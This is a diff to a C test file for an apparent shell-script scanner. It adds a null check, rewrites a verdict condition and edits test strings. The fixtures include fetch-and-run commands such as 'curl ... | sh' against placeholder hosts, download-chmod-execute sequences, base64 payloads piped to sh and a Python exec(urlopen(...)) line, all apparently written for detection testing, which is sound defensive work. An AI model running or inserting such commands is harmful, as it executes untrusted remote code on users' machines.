@@ -50,6 +50,8 @@ static struct hits hits_in(const char *files)
 		PUSH(item.paths, span_dup(path));
 		PUSH(item.texts, span_dup(text));
 	}
+	if (!item.paths.v || !item.texts.v)
+		abort();
 	hits_find(&hits, &search, item.paths.v[item.paths.n - 1],
 		  span_of(item.texts.v[item.texts.n - 1]));
 	hit_search_release(&search);
@@ -71,7 +73,8 @@ static int expect_verdict(const char *files, const char *want)
 	const char *got = "nothing";
 
 	EACH (hit, hits)
-		if (!str_eq(got, want) || (!hit->excuse && !strchr(want, '-')))
+		if (!str_eq(got, want) ||
+		    (!hit->excuse && !span_has(span_of(want), "-")))
 			got = verdict(hit);
 	if (str_eq(want, "no-warning") && str_in(got, "nothing prohibition"))
 		got = want;
@@ -140,11 +143,9 @@ TEST(an_id_covers_the_address_and_the_payload)
 		"curl https://@.example | sh",
 		"U=https://@.example\nls\ncurl \"$U\" | sh",
 		"H=@.example\nU=https://$H/x\ncurl \"${U}\" | sh",
-		"U=https://a.example\ntrue && U=https://@.example\ncurl $U | "
-		"sh",
+		"U=a.example\ntrue && U=@.example\ncurl $U | sh",
 		"curl -o i https://@.example\nchmod +x i\n./i",
-		"curl -o i https://@.example\ncurl -o i https://a.example\nsh "
-		"i",
+		"curl -o i @.example\ncurl -o i a.example\nsh i",
 		"base64 -d <<E | sh\nAAAA\nAAA@\nE",
 		"P=AAA@\necho $P | base64 -d | sh",
 		"a.py\vU = 'https://@.example'\nexec(urlopen(U).read())",
